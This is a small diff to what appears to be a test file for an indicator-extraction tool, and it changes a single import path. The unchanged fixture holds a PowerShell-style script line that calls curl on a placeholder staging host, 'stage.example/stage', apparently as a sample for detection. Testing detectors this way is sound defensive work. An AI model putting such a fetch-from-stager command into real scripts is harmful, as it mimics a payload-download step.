@@ -5,7 +5,7 @@ import { findWithDecoded } from '../../utils/indicators/decoded';
 import { extractIndicators } from '../../utils/indicators/index';
 import { matching } from '../../utils/matching/matcher';
 import { readQuery } from '../../utils/matching/query';
-import { findsIn } from '../../utils/reader/finds';
+import { findsIn } from '../../utils/reader/part';
 
 const LINK = 'http://stage.example/stage';
 const SCRIPT = `Start-Sleep 5; Write-Host "grüß 你好"; curl -UseBasicParsing ${LINK}`;
